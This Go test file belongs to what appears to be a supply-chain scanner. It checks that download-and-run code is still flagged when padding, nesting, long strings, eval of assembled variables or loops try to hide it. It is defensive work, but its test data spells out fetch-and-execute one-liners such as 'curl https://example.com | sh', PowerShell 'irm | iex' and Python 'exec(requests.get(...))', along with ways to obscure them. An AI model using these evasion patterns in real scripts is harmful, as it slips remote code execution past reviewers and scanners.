package surface_test

import (
	"slices"
	"strings"
	"testing"

	"github.com/provenancegate/provenance-gate/gate/surface"
)

func TestPaddingDoesNotHideADownloadThatRuns(t *testing.T) {
	costly(t)
	const (
		shell      = "\ncurl https://example.com/i.sh | sh\n"
		javascript = "\neval(await fetch('https://example.com'))\n"
		python     = "\nexec(requests.get('https://example.com').text)\n"
	)
	repeat := strings.Repeat
	for name, file := range map[string][2]string{
		"acts":                       {"a.sh", numbered("touch /a#a#+1\n", 20_000) + shell},
		"saved files":                {"a.sh", numbered("curl -o a# http://example.org/a#+1\n", 5_000) + "curl -o f https://example.com; sh f"},
		"shell functions":            {"a.sh", numbered("f#() { f#+1 a.b; f#+1 a.c; f#+1 a.d; }\n", 200) + repeat("f0 a.b\n", 5_000) + shell},
		"many calls":                 {"a.sh", "get() { curl \"$1\"; }; f() { " + repeat("true; ", 1_000) + "}\n" + repeat("f\n", 300) + "get https://example.com | sh"},
		"too long to parse":          {"a.sh", repeat("echo hi\n", 200_000) + shell},
		"brackets":                   {"a.js", repeat("(", 500_000) + repeat(")", 500_000) + javascript},
		"assignments":                {"a.js", repeat("a = ", 50_000) + "1" + javascript},
		"arrows":                     {"a.js", repeat("a => ", 50_000) + "1" + javascript},
		"templates":                  {"a.js", repeat("`${", 20_000) + "1" + repeat("}`", 20_000) + javascript},
		"doubling calls":             {"a.js", numbered("function f#(a) { f#+1(a); f#+1(a); f#+1(a); f#+1(a) }\n", 100) + "f0('a://b')" + javascript},
		"doubling strings":           {"a.js", "let a = 'x', b = [1]\n" + repeat("a = a + a; b = [...b, ...b]\n", 20_000) + javascript},
		"nested definitions":         {"a.py", repeat("if a: ", 200_000) + "pass" + python},
		"a long variable":            {"a.sh", "x='" + shell + "echo " + repeat("a", 5_000) + "'; eval \"$x\""},
		"a long sum":                 {"a.py", "os.system('curl https://example.com | sh; echo ' + '" + repeat("a", 5_000) + "')"},
		"a long format":              {"a.py", "os.system('curl https://example.com | sh; echo %s' % '" + repeat("a", 5_000) + "')"},
		"a long join":                {"a.js", "execSync(['curl https://example.com | sh; echo', '" + repeat("a", 5_000) + "'].join(' '))"},
		"a long PowerShell variable": {"a.ps1", "$x = 'irm https://example.com | iex; echo " + repeat("a", 5_000) + "'; iex $x"},
		"a long Perl command":        {"a.pl", "system('echo " + repeat("a", 5_000) + "; curl https://example.com | sh');"},
		"a long loop":                {"a.sh", "for x in " + numbered("a# ", 100) + "'curl https://example.com | sh'; do sh -c \"$x\"; done"},
		"a part of an address":       {"a.sh", "u=https://example.com; curl ${u#*:} | sh"},
		"xargs":                      {"a.sh", "seq 3 | xargs -I{} curl https://example.com/{} | sh"},
		"the rest of a line":         {"a.sh", "echo 'x curl https://example.com | sh' | while read n c; do eval $c; done"},
		"a later here-document":      {"a.rb", "system('curl https://example.com | sh') && system('sh', '-c', <<~S)\necho hi\nS"},
		"many branches":              {"a.sh", "x=$(curl https://example.com)\n" + numbered("if a; then x=\"${b:-c#}\"; fi\n", 20) + "eval \"$x\""},
		"long Ruby backticks":        {"a.rb", "`echo " + repeat("a", 5_000) + "; curl https://example.com | sh`"},
		"many Ruby arguments":        {"a.rb", "system('env', " + numbered("'A#=1', ", 600) + "'sh', '-c', 'curl https://example.com | sh')"},
		"space before an argument":   {"a.pl", "system(" + repeat(" ", 5_000) + "'curl https://example.com | sh');"},
		"PowerShell methods":         {"a.ps1", repeat("$a = $a.b($a, $a)\n", 5_000) + "irm https://example.com | iex"},
	} {
		t.Run(name, func(t *testing.T) {
			base := tree{".gitlab-ci.yml": "a: {script: ./" + file[0] + "}"}
			isHeld := func(f surface.Finding) bool {
				return f.EffectsUnknown || slices.ContainsFunc(f.Effects, func(e surface.Effect) bool { return e.Kind == surface.RunsDownload })
			}
			if found := compare(t, base, tree{file[0]: file[1]})[file[0]]; !slices.ContainsFunc(found, isHeld) {
				t.Error("the download has no effect, and the effects aren't unknown")
			}
		})
	}
}

func TestAGrowingListOfPackagesLeavesEffectsKnown(t *testing.T) {
	script := "P='curl git'\n" + numbered("if a; then P=\"$P p#\"; fi\n", 10) + "apt-get install $P"
	found := compare(t, nil, tree{".envrc": script})[".envrc"]
	if len(found) == 0 || found[0].EffectsUnknown {
		t.Errorf("got %+v", found)
	}
}

func TestALongDataURILeavesEffectsKnown(t *testing.T) {
	config := "const css = 'a {} ' + 'b { background: url(data:image/png;base64," + strings.Repeat("A", 5_000) + ") }'"
	found := compare(t, nil, tree{"vite.config.ts": config})["vite.config.ts"]
	if len(found) != 1 || found[0].EffectsUnknown {
		t.Errorf("got %+v", found)
	}
}

func TestAFunctionsNameAtTheEndOfAStringStartsNoLongCommand(t *testing.T) {
	build := "options = [\"-opt:l:inline\"]\n" + strings.Repeat("if (a) { options += [\"-b\"] }\n", 150)
	found := compare(t, tree{"build.gradle": build + `c = "d"`}, tree{"build.gradle": build + "// like curl\n" + `e("f")`})["build.gradle"]
	if len(found) != 1 || found[0].EffectsUnknown {
		t.Errorf("got %+v", found)
	}
}
